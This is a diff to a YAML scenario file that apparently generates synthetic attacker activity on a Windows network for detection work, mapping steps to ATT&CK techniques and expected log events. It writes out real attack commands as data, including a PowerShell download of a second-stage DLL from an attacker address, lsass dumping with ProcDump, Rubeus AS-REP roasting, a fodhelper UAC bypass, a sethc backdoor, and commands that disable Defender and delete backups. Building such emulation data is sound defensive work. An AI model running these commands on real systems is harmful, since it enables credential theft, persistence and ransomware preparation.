@@ -1,14 +1,20 @@
 # What an attacker does once inside a Windows network.
 format: 1
 parts:
-  windows-call-home: [web-beacon | name-beacon | odd-port-beacon | reverse-tunnel]
-  windows-survey: [host-facts | network-facts | running-programs | admin-groups | domain-trusts | list-servers | find-antivirus | sweep-ports]
-  windows-stay: [start-at-logon | task-at-logon | false-system-name | decode-payload | register-library]
-  windows-elevate: [cleanup-task-trick | profile-installer-trick | pipe-trick | driver-flaw]
-  windows-credentials: [dump-with-comsvcs | dump-with-tool | save-hives | service-tickets | browser-passwords | passwords-in-files]
+  windows-call-home: [web-beacon | name-beacon | odd-port-beacon | reverse-tunnel | fetch-second-stage]
+  windows-survey: [host-facts | network-facts | running-programs | admin-groups | domain-trusts | list-servers | find-antivirus | sweep-ports
+    | list-local-groups | read-applied-policy | list-drivers | check-language | list-services | script-lists-computers | read-lockout-rules]
+  windows-stay: [start-at-logon | task-at-logon | false-system-name | decode-payload | register-library
+    | startup-script | false-screensaver | script-at-logon]
+  windows-elevate: [cleanup-task-trick | profile-installer-trick | pipe-trick | driver-flaw
+    | settings-helper-trick]
+  windows-credentials: [dump-with-comsvcs | dump-with-tool | save-hives | service-tickets | browser-passwords | passwords-in-files
+    | dump-with-procdump | list-vault | passwords-in-registry | passwords-in-policies | tickets-without-proof]
   windows-move: [move-by-wmi | move-by-service | move-by-winrm | move-by-desktop | move-with-hash]
-  windows-dig-in: [new-service | local-account | wmi-subscription | task-at-start | enter-other-process]
-  windows-blind: [exclude-folder | stop-auditing | open-firewall | clear-event-logs | allow-cleartext]
+  windows-dig-in: [new-service | local-account | wmi-subscription | task-at-start | enter-other-process
+    | prompt-at-logon-screen | relay-port]
+  windows-blind: [exclude-folder | stop-auditing | open-firewall | clear-event-logs | allow-cleartext
+    | stop-antivirus | stop-tracing]
   windows-hop: [windows-credentials, windows-move, 'windows-dig-in | windows-blind ?', 'windows-survey?']
   windows-domain: [join-domain-admins | ask-for-secrets | copy-directory-database]
   windows-spread: [windows-elevate, 'windows-blind?', windows-hop, windows-hop*, 'windows-domain?']
@@ -126,7 +132,7 @@ steps:
   register-library:
     technique: T1218.010
     let: {implant: 'C:\ProgramData\<name>.ocx'}
-    events: [create: <implant>, start: regsvr32.exe /s <implant>]
+    events: [create: <implant>, start: regsvr32.exe /s <implant>, load: <implant>]
     evasion: {proxy-execution: regsvr32.exe}
     tool: {program: <implant>}
     says: [<implant.file> ran on <host> inside the signed program regsvr32.exe., 'regsvr32.exe silently loaded <implant> on <host>, and stayed running.']
@@ -161,6 +167,7 @@ steps:
     events:
       - {security: 4697, ServiceName: <pipe>, ServiceFileName: 'cmd.exe /c echo <pipe> > \\.\pipe\<pipe>', ServiceAccount: LocalSystem}
       - {run: 'cmd.exe /c echo <pipe> > \\.\pipe\<pipe>', by: services.exe, as: system}
+      - {pipe: '\<pipe>', end: client}
       - start: rundll32.exe
     escalation: {token-manipulation: system}
     says:
@@ -242,6 +249,7 @@ steps:
       - run: sc.exe \\<target> create <service> binPath= C:\Windows\<implant>
       - {connect: <target>, port: 445, purpose: lateral-movement, sent: 500000}
       - {logon: network, on: <target>, as: <victim>}
+      - {security: 5140, ShareName: '\\*\ADMIN$', ShareLocalPath: '\??\C:\Windows', IpAddress: <origin.address>}
       - {security: 4697, ServiceName: <service>, ServiceFileName: 'C:\Windows\<implant>', ServiceAccount: '<netbios>\<victim>'}
       - {start: 'C:\Windows\<implant>', by: services.exe}
     tool: {program: <implant>}
@@ -320,7 +328,7 @@ steps:
   enter-other-process:
     technique: T1055
     also: [T1055.002, T1055.001]
-    events: [{access: RuntimeBroker.exe, rights: '0x1f3fff'}, inject: RuntimeBroker.exe]
+    events: [{access: RuntimeBroker.exe, rights: '0x1f3fff'}, inject: RuntimeBroker.exe, pipe: '\postex_<number>']
     evasion: {inject: RuntimeBroker.exe}
     says: [A foreign thread was started inside RuntimeBroker.exe on <host>., 'On <host>, the intruder''s code moved into RuntimeBroker.exe.']
   stop-auditing:
@@ -334,6 +342,8 @@ steps:
     technique: T1686.003
     events:
       - run: netsh.exe advfirewall set allprofiles state off
+      - {registry: 'HKLM\System\CurrentControlSet\Services\SharedAccess\Parameters\FirewallPolicy\DomainProfile\EnableFirewall',
+         value: DWORD (0x00000000), by: svchost.exe}
       - {security: 4950, ProfileChanged: Domain, SettingType: Enable Windows Firewall, SettingValue: 'No'}
     evasion: {disable-defence: Windows Firewall}
     says: [netsh.exe switched off Windows Firewall on <host>., Windows Firewall on <host> stopped filtering in every profile.]
@@ -406,6 +416,8 @@ steps:
     technique: T1490
     events:
       - run: vssadmin.exe delete shadows /all /quiet
+      - run: wbadmin.exe delete backup -keepVersions:0 -quiet
+      - run: bcdedit.exe /set {default} recoveryenabled no
       - run: reg.exe add "HKLM\SOFTWARE\Policies\Microsoft\Windows NT\SystemRestore" /v DisableSR /t REG_DWORD /d 1 /f
       - {registry: 'HKLM\SOFTWARE\Policies\Microsoft\Windows NT\SystemRestore\DisableSR', value: DWORD (0x00000001)}
     damage: true
@@ -421,6 +433,7 @@ steps:
     events:
       - create: <program>
       - run: <program> --path <folder>
+      - load: C:\Windows\System32\RstrtMgr.dll
       - {create: '<folder>\<paper>.xlsx.<ending>', times: 3}
       - create: <folder>\HOW_TO_RESTORE.txt
     tool: {program: <program>}
@@ -480,6 +493,167 @@ steps:
     events: [run: cmd.exe /c del /f /q <archive>, delete: <archive>]
     evasion: {delete-files: <archive>}
     says: [<archive> was removed from <host> once it had served., Nothing is left of <archive.file> on <host>.]
+
+  fetch-second-stage:
+    technique: T1105
+    cast: {stage: outside}
+    let: {implant: 'C:\Users\Public\<name>.dll'}
+    events:
+      - run: powershell.exe -Command Invoke-WebRequest -Uri http://<stage.address>/<hex> -OutFile <implant> -UserAgent Updater
+      - {http: 'http://<stage.address>/', purpose: download, received: 600000, agent: Updater}
+      - create: <implant>
+    says: ['<implant.file> was brought to <host> from a bare address, <stage.address>.', '<host> fetched <implant> from <stage.address>.']
+  list-local-groups:
+    technique: T1069.001
+    also: [T1047]
+    events: [run: wmic.exe group get name, run: powershell.exe -Command Get-LocalGroupMember -Group Administrators]
+    says: [Someone asked <host> who administers it., The members of Administrators on <host> were listed.]
+  read-applied-policy:
+    technique: T1615
+    events: [run: gpresult.exe /z]
+    says: [Every setting that the domain applies to <host> was listed., gpresult.exe printed all that governs <host>.]
+  list-drivers:
+    technique: T1652
+    events: [run: driverquery.exe /v]
+    says: [What is loaded in the kernel of <host> was listed., '<shell> ran driverquery.exe on <host>.']
+  check-language:
+    technique: T1614.001
+    also: [T1012]
+    events: [run: reg.exe query HKLM\SYSTEM\CurrentControlSet\Control\Nls\Language]
+    says: [Someone asked <host> which tongue its Windows speaks., reg.exe looked up the locale of <host>.]
+  list-services:
+    technique: T1007
+    also: [T1047]
+    events: [run: 'wmic.exe service get name,displayname,pathname,startmode']
+    says: [wmic.exe listed what starts by itself on <host> and from where., The services of <host> and their paths were listed.]
+  script-lists-computers:
+    technique: T1018
+    let: {listing: 'C:\Users\Public\<name>.csv'}
+    events:
+      - run: powershell.exe -Command "Get-ADComputer -Filter * | Select DNSHostName | Export-Csv <listing>"
+      - {connect: <dc>, port: 9389, received: 400000}
+      - create: <listing>
+    says: ['<dc> was asked for every machine in the directory, and the answer went to <listing>.', <listing.file> on <host> names all the firm's machines.]
+  read-lockout-rules:
+    technique: T1201
+    events: [run: powershell.exe -Command Get-ADDefaultDomainPasswordPolicy, {connect: <dc>, port: 9389}]
+    says: [<host> asked <dc> how many wrong tries lock an account., The domain's rules for passwords were read from <host>.]
+  startup-script:
+    technique: T1547.001
+    let: {script: '<home>\AppData\Roaming\Microsoft\Windows\Start Menu\Programs\Startup\<name>.vbs', source: 'C:\Users\Public\<name>.txt'}
+    events: [create: <source>, run: cmd.exe /c copy <source> "<script>", create: <script>]
+    persistence: <script.file>
+    says: [<script.file> was put where <host> starts it with each desktop., <host> now runs <script.file> whenever <user> logs on.]
+  false-screensaver:
+    technique: T1546.002
+    let: {program: 'C:\Users\Public\<name>.scr'}
+    events:
+      - create: <program>
+      - run: reg.exe add "HKCU\Control Panel\Desktop" /v SCRNSAVE.EXE /d <program> /f
+      - {registry: 'HKCU\Control Panel\Desktop\SCRNSAVE.EXE', value: <program>}
+    persistence: <program.file>
+    says: [<host> was set to run <program> whenever it is left idle., <program.file> now starts on <host> after some minutes without input.]
+  script-at-logon:
+    technique: T1037.001
+    let: {script: 'C:\ProgramData\<name>.cmd'}
+    events:
+      - create: <script>
+      - run: reg.exe add HKCU\Environment /v UserInitMprLogonScript /d <script> /f
+      - {registry: 'HKCU\Environment\UserInitMprLogonScript', value: <script>}
+    persistence: <script.file>
+    says: [<host> was told to run <script> as each session of <user> begins., A value in the environment of <user> now starts <script.file> on <host>.]
+  settings-helper-trick:
+    technique: T1548.002
+    also: [T1112]
+    let: {script: 'C:\Users\Public\<name>.cmd'}
+    events:
+      - create: <script>
+      - {registry: 'HKCU\Software\Classes\ms-settings\shell\open\command\(Default)', value: cmd.exe /k <script>}
+      - {run: fodhelper.exe, integrity: High}
+      - {start: cmd.exe /k <script>, by: last, integrity: High}
+    escalation: {uac-bypass: local-admin}
+    says:
+      - fodhelper.exe on <host> was made to start <script.file> at high integrity, with no prompt.
+      - After the handler of ms-settings was redefined on <host>, <script> ran elevated and nobody was asked.
+  dump-with-procdump:
+    technique: T1003.001
+    let: {dump: 'C:\Windows\Temp\<name>.dmp'}
+    events:
+      - create: C:\ProgramData\procdump64.exe
+      - {run: 'C:\ProgramData\procdump64.exe -accepteula -ma lsass.exe <dump>', original: procdump}
+      - {access: lsass.exe, rights: '0x1fffff', through: dbgcore.dll}
+      - create: <dump>
+    credentials: {memory-dump: lsass.exe}
+    tool: {program: procdump64.exe, name: ProcDump}
+    says: [procdump64.exe saved all that lsass.exe held on <host> to <dump.file>., <dump> on <host> is a full copy of lsass.exe.]
+  list-vault:
+    technique: T1555.004
+    events: [run: 'vaultcmd.exe /listcreds:"Windows Credentials" /all']
+    credentials: {store-read: Windows Credentials}
+    says: [The logons that <host> keeps under Windows Credentials were listed., vaultcmd.exe went through Windows Credentials on <host>.]
+  passwords-in-registry:
+    technique: T1552.002
+    also: [T1012]
+    events: [run: reg.exe query HKLM\SOFTWARE /f password /t REG_SZ /s]
+    credentials: {store-read: 'HKLM\SOFTWARE'}
+    says: [reg.exe searched HKLM\SOFTWARE on <host> for the word "password"., HKLM\SOFTWARE on <host> was combed for logon secrets.]
+  passwords-in-policies:
+    technique: T1552.006
+    also: [T1552.001]
+    let: {found: '\\<dc>\SYSVOL\<domain>\Policies\Groups.xml'}
+    events: [run: findstr.exe /s /i cpassword \\<dc>\SYSVOL\<domain>\Policies\*.xml, read: <found>]
+    credentials: {store-read: <found>}
+    says: ['From <host>, the policy files on <dc> were searched for stored secrets, and <found.file> had one.', findstr.exe on <host> found a cpassword in <found>.]
+  tickets-without-proof:
+    technique: T1558.004
+    cast: {owner: service}
+    let: {program: 'C:\ProgramData\<name>.exe', listing: 'C:\ProgramData\<name>.txt'}
+    events:
+      - create: <program>
+      - {run: '<program> asreproast /outfile:<listing>', original: Rubeus.exe}
+      - {security: 4768, by: <dc>, TargetUserName: <owner>, TicketEncryptionType: '0x17', PreAuthType: '0'}
+      - create: <listing>
+    credentials: {ticket-request: <owner>}
+    evasion: {masquerade: <program>}
+    tool: {program: <program>, name: Rubeus}
+    says:
+      - <program.file>, a renamed Rubeus.exe, got a first ticket for <owner> from <dc> without showing any password.
+      - <dc> answered <host> for <owner>, who needs no proof beforehand, and the answer was kept in <listing.file>.
+  prompt-at-logon-screen:
+    technique: T1546.008
+    also: [T1546.012, T1112]
+    let: {entry: 'HKLM\SOFTWARE\Microsoft\Windows NT\CurrentVersion\Image File Execution Options\sethc.exe', program: 'C:\ProgramData\<name>.exe'}
+    events:
+      - create: <program>
+      - run: reg.exe add "<entry>" /v Debugger /d <program> /f
+      - {registry: <entry>\Debugger, value: <program>}
+    persistence: <program.file>
+    says: ['Five presses of Shift on <host> now start <program.file>, even before anyone logs on.', <host> was set to run <program> in place of sethc.exe.]
+  relay-port:
+    technique: T1090.001
+    also: [T1090, T1686.003]
+    cast: {one: app_server}
+    let: {rule: <Name>}
+    events:
+      - run: netsh.exe interface portproxy add v4tov4 listenport=8443 connectaddress=<one.address> connectport=3389
+      - {registry: 'HKLM\System\CurrentControlSet\Services\PortProxy\v4tov4\tcp\*/8443', value: <one.address>/3389}
+      - run: netsh.exe advfirewall firewall add rule name=<rule> dir=in action=allow protocol=TCP localport=8443
+    persistence: <rule>
+    says: ['<host> now passes what reaches its port 8443 on to <one.address>, and a rule, <rule>, lets it in.', netsh.exe made <host> a relay to the desktop port of <one.address>.]
+  stop-antivirus:
+    technique: T1685
+    events:
+      - run: powershell.exe -Command Set-MpPreference -DisableRealtimeMonitoring $true
+      - {registry: 'HKLM\SOFTWARE\Microsoft\Windows Defender\Real-Time Protection\DisableRealtimeMonitoring', value: DWORD (0x00000001), by: MsMpEng.exe}
+      - run: '"C:\Program Files\Windows Defender\MpCmdRun.exe" -RemoveDefinitions -All'
+    evasion: {disable-defence: Windows Defender}
+    says: [Windows Defender on <host> stopped watching files and lost its signatures., <host> was left with Windows Defender switched off.]
+  stop-tracing:
+    technique: T1685.001
+    also: [T1685]
+    events: [run: logman.exe stop EventLog-Application -ets]
+    evasion: {disable-defence: EventLog-Application}
+    says: [logman.exe ended the session EventLog-Application on <host>., Nothing more reached the log behind EventLog-Application on <host>.]
 
   list-shares:
     technique: T1135
